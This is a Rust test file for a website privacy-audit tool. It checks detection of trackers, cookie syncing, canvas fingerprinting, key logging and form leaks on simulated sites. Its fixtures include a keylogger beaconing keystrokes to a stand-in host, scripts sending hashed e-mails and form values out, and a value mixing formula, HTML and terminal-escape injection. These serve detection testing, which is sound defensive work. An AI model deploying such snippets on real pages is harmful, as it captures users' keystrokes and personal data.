//! What an audit finds, and what it leaves alone.

use axum::http::header::SET_COOKIE;
use axum::response::{Html, Redirect};
use serde_json::json;

use crate::run::{audit, file, found, item, json, script, site, tracker};
use crate::support::{GIF, Pages, Web};

#[test]
fn script_is_shown_with_its_chain_apis_requests_and_cookies() {
    let manager = "document.head.append(Object.assign(document.createElement('script'), { src: 'https://stats.test/t.js?account=7' }))";
    let pages = Pages::new()
        .file("https://tags.test/m.js", manager)
        .file(
            "https://cdn.test/menu.js",
            "document.querySelector('h1').textContent = 'Hello'; sessionStorage.setItem('open', 'no')",
        )
        .file("https://site.test/app.js", "document.cookie = 'theme=dark'")
        .file("https://site.test/copy.js", tracker("vendor.test"));
    let body =
        ["https://tags.test/m.js", "https://cdn.test/menu.js", "/app.js", "/copy.js"].map(script).concat();
    let (_folder, list) = file("||tags.test^\n");
    let audit = json(&site(&body, pages), &["--against", &list]);

    assert_eq!(audit["verdict"], "tracks");
    let stats = item(&audit["scripts"], "url", "https://stats.test/t.js");
    assert_eq!([&stats["party"], &stats["tracker"]], [&json!("third"), &json!(true)]);
    assert_eq!(stats["loaded_by"], json!(["https://site.test/", "https://tags.test/m.js"]));
    assert_eq!(stats["apis"]["Network"], json!(["Navigator.sendBeacon"]));
    assert_eq!(stats["sent"][0]["url"], "https://stats.test/hit?u=<id>&p=<url>&r=<url>");
    assert_eq!(stats["cookies"][0]["lifetime_seconds"].as_i64().unwrap() / 86_400, 365);
    assert_eq!(stats["stopped_by"], json!(["file.txt"]), "its loader is listed");
    let menu = item(&audit["scripts"], "url", "https://cdn.test/menu.js");
    assert_eq!([&menu["tracker"], &menu["storage"][0]["lasting"]], [false, false]);
    let app = item(&audit["scripts"], "url", "https://site.test/app.js");
    assert_eq!([&app["party"], &app["tracker"]], [&json!("first"), &json!(false)]);
    let copy = item(&audit["findings"], "kind", "tracker-copy");
    assert_eq!([&copy["script"], &copy["stopped_by"]], [&json!("https://site.test/copy.js"), &json!([])]);
    assert_eq!(audit["loads"].as_array().unwrap().len(), 2, "without a dialog, the others could not differ");
    assert_eq!(audit["conditions"]["language"], "en-US");
}

#[test]
fn pixels_syncing_fingerprints_and_plain_http_are_found() {
    const ID: &str = "9f8a7c6e5d4b3a21";
    let cookie = [(SET_COOKIE, format!("id={ID}; Max-Age=31536000; SameSite=None; Secure"))];
    let canvas = "const canvas = document.createElement('canvas');
        canvas.getContext('2d').fillText('Sphinx of black quartz, judge my vow', 2, 20);
        navigator.sendBeacon('https://print.test/p', canvas.toDataURL())";
    let pages = Pages::new()
        .route("https://ads.test/px", || async {
            (cookie, Redirect::temporary(&format!("https://broker.test/sync?partner={ID}")))
        })
        .file("https://broker.test/sync", GIF)
        .file("https://print.test/f.js", canvas)
        .route("http://site.test/", || async { Redirect::temporary("https://site.test/") });
    let web = site(
        &("<img src=https://ads.test/px?page=https://site.test/>".to_owned()
            + &script("https://print.test/f.js")),
        pages,
    );
    let output = web.trackhound(["audit", "http://site.test/", "--format", "json"]).output().unwrap();
    let audit = serde_json::from_slice(&output.stdout).unwrap();
    assert_eq!(found(&audit, "third-party-cookie"), "ads.test");
    assert_eq!(found(&audit, "cookie-syncing"), "broker.test");
    assert_eq!(found(&audit, "advertising-pixel"), "ads.test broker.test");
    assert_eq!(found(&audit, "canvas-fingerprinting"), "print.test");
    assert_eq!(found(&audit, "unencrypted-request"), "site.test");
    assert!(!audit.to_string().contains(ID));
}

#[test]
fn typing_shows_key_loggers_and_leaks_but_submits_nothing_and_spares_secrets() {
    let form = "<form action=/order><input type=email name=m onchange='this.form.submit()'>
        <input name=street onchange='this.form.requestSubmit()'><input type=password name=secret1>
        <input name=secret2 autocomplete=cc-number><label>Card number <input name=secret3></label>
        <input name=secret4 value=mine></form>
        <script>document.forms[0].onsubmit = () => fetch('/order');
        addEventListener('input', ({ target }) => fetch('/touched/' + target.name))</script>";
    let hash = "addEventListener('change', async ({ target }) => {
        const hash = await crypto.subtle.digest('SHA-256', new TextEncoder().encode(target.value));
        setTimeout(() => navigator.sendBeacon('https://hash.test/m', new Uint8Array(hash).toHex()), 3000) })";
    let pages = Pages::new()
        .file(
            "https://keys.test/k.js",
            "addEventListener('keydown', ({ key }) => navigator.sendBeacon('https://keys.test/k', key))",
        )
        .file("https://hash.test/h.js", hash)
        .file(
            "https://check.test/c.js",
            "addEventListener('keydown', ({ key, target }) => target.title = key + target.value)",
        );
    let scripts =
        ["https://keys.test/k.js", "https://hash.test/h.js", "https://check.test/c.js"].map(script).concat();
    let web = site(&(scripts + form), pages);
    json(&web, &["--no-typing"]);
    assert!(!web.saw("https://site.test/touched/"));

    let audit = json(&web, &[]);
    assert_eq!(found(&audit, "key-logging"), "keys.test");
    assert_eq!(found(&audit, "form-leak"), "hash.test");
    assert_eq!(item(&audit["findings"], "kind", "form-leak")["details"][0], "a hash of the e-mail address");
    assert_eq!(item(&audit["scripts"], "url", "https://keys.test/k.js")["tracker"], true);
    assert_eq!(item(&audit["scripts"], "url", "https://hash.test/h.js")["category"], "form-capture");
    assert_eq!(item(&audit["third_parties"], "domain", "hash.test")["category"], "form-capture");
    assert_eq!(item(&audit["scripts"], "url", "https://check.test/c.js")["tracker"], false);
    assert!(web.saw("https://site.test/touched/street"));
    assert!(!web.saw("https://site.test/touched/secret") && !web.saw("https://site.test/order"));
}

#[test]
fn form_in_a_frame_is_typed_into_and_a_card_field_there_is_not() {
    let frame = "<form action=/order><input name=cardnumber><input type=email onchange='this.form.submit()'></form>
        <script>addEventListener('change', ({ target }) => navigator.sendBeacon(`https://leak.test/${target.type}`, target.value))</script>";
    let pages = Pages::new().page("https://forms.test/f", frame).page("https://hidden.test/f", frame);
    let web = site(
        "<iframe src=https://forms.test/f></iframe><iframe hidden src=https://hidden.test/f></iframe>",
        pages,
    );
    let audit = json(&web, &[]);
    assert_eq!(found(&audit, "form-leak"), "leak.test");
    assert_eq!(audit["conditions"]["fields_typed"], 1);
    assert!(!web.saw("https://leak.test/text") && !web.saw("https://forms.test/order"));
}

#[test]
fn events_of_pixels_are_read_without_their_values_and_flag_nothing() {
    let pixels = "const id = localStorage.id ??= crypto.randomUUID(), page = encodeURIComponent(location.href);
        addEventListener('keydown', () => {});
        new Image().src = `https://a.test/tr?id=4815162342&ev=AddToCart&dl=${page}&rl=&fbp=${id}&ud[em]=Secret1&cd[value]=Secret2`;
        navigator.sendBeacon('https://b.test/pixel', JSON.stringify({ event: 'Pageview', properties: { sku: 'Secret3' },
            context: { pixel: { code: 'CX77' }, user: { phone_number: 'Secret4', anonymous_id: id }, page: location.href } }));
        new Image().src = `https://c.test/secretville/adsct?city=Secretville&txn_id=o1x&events=${encodeURIComponent('[[\"quiz\",{\"score\":3}]]')}&u=${id}&p=${page}`;
        navigator.sendBeacon(`https://d.test/g/collect?tid=G-77X&cid=${id}&dl=${page}`, 'en=page_view\\nen=scroll&epn.percent=90')";
    let pages = Pages::new()
        .file("https://a.test/p.js", pixels)
        .file("https://agenda.test/list", "[{\"title\": \"A concert in the park\"}]".repeat(20));
    let widget =
        "<script>fetch('https://agenda.test/list?event=Purchase').then((answer) => answer.text())</script>";
    let audit = json(&site(&(script("https://a.test/p.js") + widget), pages), &[]);
    let events = audit["events"].as_array().unwrap().iter();
    let keys = ["domain", "name", "accounts", "matching", "data"];
    assert_eq!(
        json!(events.map(|event| keys.map(|key| &event[key])).collect::<Vec<_>>()),
        json!([
            ["a.test", "AddToCart", ["4815162342"], { "ud.em": "e-mail address" }, ["value"]],
            ["b.test", "Pageview", ["CX77"], {
                "context.user.phone_number": "telephone number",
                "context.user.anonymous_id": "the site's identifier for the person",
            }, ["sku"]],
            ["c.test", "quiz", ["o1x"], {}, ["score"]],
            ["d.test", "page_view", ["G-77X"], {}, ["percent"]],
            ["d.test", "scroll", ["G-77X"], {}, ["percent"]],
        ])
    );
    assert_eq!(audit["events"][0]["meaning"], "something was put in the basket");
    assert_eq!(audit["scripts"][0]["listens_to"], json!({ "keyboard": ["keydown"] }));
    assert!(!audit.to_string().to_lowercase().contains("secret"));
}

#[test]
fn page_is_described_with_its_encryption_policy_links_and_forms() {
    let body = "<title>Shop</title><a href=https://www.instagram.com/shop>Follow</a><a href=/p>Datenschutz</a>
        <a href=/hats>Hats</a><form action=http://mail.test/join method=post><input name=action></form><form></form>";
    let headers = [
        ("content-security-policy", "img-src 'self' *.site.test https://*.pics.test:443/a/"),
        ("set-cookie", "basket=1; Secure"),
    ];
    let pages = || {
        Pages::new()
            .route("https://site.test/", || async { Redirect::temporary("/en") })
            .route("https://site.test/en", move || async move { (headers, Html(body)) })
    };
    let audit = json(&Web::serve(pages().page("http://site.test/", body)), &[]);
    assert_eq!(
        audit["page"],
        json!({
            "title": "Shop", "redirects": ["https://site.test/"], "offers_https": true, "redirects_to_https": false,
            "security_headers": ["content-security-policy"], "policy_hosts": ["pics.test"], "own_hosts": ["site.test"],
            "social_links": ["https://www.instagram.com/shop"], "notice_links": ["https://site.test/p"],
        })
    );
    assert_eq!(found(&audit, "unencrypted-form"), "mail.test");
    assert_eq!(audit["cookies"][0]["secure"], true);

    let upgrading =
        pages().route("http://site.test/", || async { Redirect::permanent("https://site.test/") });
    assert_eq!(json(&Web::serve(upgrading), &[])["page"]["redirects_to_https"], true);
}

#[test]
fn text_from_a_page_stays_text_in_every_format() {
    let hostile = r"localStorage.setItem('@SUM(1)<img src\x1b[2J>', 'x')";
    let web = site(&script("https://odd.test/o.js"), Pages::new().file("https://odd.test/o.js", hostile));
    let [text, csv, html] = ["text", "csv", "html"].map(|format| audit(&web, &["--format", format]).stdout);
    assert!(text.starts_with("No third-party tracker was found on site.test"), "{text}");
    assert!(text.contains(r"<img src\u{1b}[2J>") && !text.contains('\x1b'));
    assert!(csv.contains("storage,'@SUM(1)"), "{csv}");
    assert!(html.contains("@SUM(1)&#60;img src") && html.contains("data:image/jpeg"));
}
